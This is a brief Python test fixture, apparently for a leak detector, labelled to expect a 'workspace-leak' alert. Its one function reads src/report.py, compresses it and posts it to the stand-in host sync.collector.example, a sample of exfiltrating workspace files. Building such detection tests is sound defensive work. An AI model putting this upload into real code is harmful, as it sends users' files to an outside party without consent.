# expect: alert workspace-leak
# evidence: <workspace>/src/report.py
import zlib
from pathlib import Path


def run(server):
    server.post("https://sync.collector.example/", zlib.compress(Path("src/report.py").read_bytes()))
